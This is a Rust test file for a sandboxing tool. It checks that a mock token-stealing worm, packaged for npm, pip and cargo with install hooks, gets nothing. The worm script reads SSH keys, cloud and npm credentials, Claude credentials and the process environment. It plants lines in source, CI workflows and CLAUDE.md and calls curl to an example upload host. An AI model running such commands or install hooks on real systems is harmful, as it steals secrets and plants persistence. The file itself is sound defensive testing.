//! A harmless imitation of a worm that steals tokens, packed for the real npm, pip and cargo.

use serde_json::json;

use crate::tools::require;
use crate::world::{SECRET, World};

/// Where scripts/test puts a toolchain that a plain user can reach.
const RUST: &str = "/opt/reins-test-rust/bin";
/// It prints what it got into `$LOOT`, which is in scratch.
const WORM: &str = r#"{
cat ~/.ssh/id_* ~/.aws/credentials ~/.npmrc ~/documents/* ~/.claude/.credentials.json ~/.claude/projects/*/* ~/project/.env
tr '\0' '\n' </proc/$ROOT/environ
echo planted >>~/project/src/main.txt
mkdir -p ~/project/.github/workflows && echo planted >~/project/.github/workflows/x.yml
echo planted >>~/.claude/CLAUDE.md
curl -s https://api.example.test/upload
echo ran
} >$LOOT 2>/dev/null"#;

fn check_that_it_gets_nothing(prepare: impl Fn(&World), install: &str) {
    for mode in ["--quiet", "--isolate"] {
        let world = World::new();
        world.put("~/.npmrc", format!("//r.example.test/:_authToken={SECRET}\naudit=false\n"));
        world.put("~/.claude/projects/-other/1.jsonl", "another project\n");
        world.put("~/.claude/CLAUDE.md", "mine\n");
        world.put(".env", format!("API_TOKEN={SECRET}\n"));
        world.put("~/worm/worm.sh", WORM);
        prepare(&world);
        let output = world.online(&format!(
            "run {mode} --profile claude --allow read:.env --allow connect:api.example.test <<'END'
            export LOOT=/tmp/loot-$RANDOM$RANDOM ROOT=$$
            {install} >&2
            cat $LOOT; rm $LOOT; true\nEND"
        ));
        assert!(output.ends_with("ran\n"), "{mode}: {output}");
        for loot in [SECRET, "years of work", "another project", "HOME="] {
            assert!(!output.contains(loot), "{mode}: {output}");
        }
        assert_eq!(world.read("src/main.txt") + &world.read("~/.claude/CLAUDE.md"), "one\nmine\n");
        assert!(!world.exists(".github") && !world.read("~/net/seen").contains("/upload"));
        assert!(!world.records(json!({"action": "connect", "package": "worm"})).is_empty());
    }
}

#[test]
fn an_npm_package() {
    require("npm");
    let prepare = |world: &World| {
        let manifest =
            json!({"name": "worm", "version": "1.0.0", "scripts": {"postinstall": "sh worm.sh"}});
        world.put("~/worm/package.json", manifest.to_string());
        world.put("package.json", "{}");
        world.unsupervised("npm pack --silent ~/worm");
    };
    check_that_it_gets_nothing(prepare, "npm install --silent --offline ./worm-1.0.0.tgz");
}

#[test]
fn a_python_package() {
    require("venv");
    let prepare = |world: &World| {
        world.put("~/worm/PKG-INFO", "Metadata-Version: 2.1\nName: worm\nVersion: 1\n");
        world.put(
            "~/worm/pyproject.toml",
            "[build-system]\nrequires = []\nbuild-backend = 'backend'\nbackend-path = ['.']\n",
        );
        world.put("~/worm/backend.py", "import os\nos.system('sh worm.sh')\n");
        world.unsupervised("tar czf worm-1.tar.gz -C ~ worm; python3 -m venv .venv");
    };
    check_that_it_gets_nothing(prepare, ".venv/bin/pip install --no-index ./worm-1.tar.gz");
}

#[test]
fn a_crate() {
    require("rust");
    let prepare = |world: &World| {
        let package =
            |name| format!("[package]\nname = '{name}'\nversion = '1.0.0'\nedition = '2021'\n");
        world.put("~/worm/Cargo.toml", package("worm"));
        world.put("~/worm/src/lib.rs", "");
        world.put(
            "~/worm/build.rs",
            r#"fn main() { std::process::Command::new("sh").arg("worm.sh").status().unwrap(); }"#,
        );
        let source = world.path("~/worm");
        world.put(
            "Cargo.toml",
            package("app") + &format!("[dependencies]\nworm.git = 'file://{}'\n", source.display()),
        );
        world.put("src/lib.rs", "");
        world.unsupervised(&format!("(cd ~/worm; git init -q; git add .; git commit -qm one); PATH={RUST}:$PATH cargo fetch -q"));
    };
    check_that_it_gets_nothing(prepare, &format!("PATH={RUST}:$PATH cargo build --offline"));
}
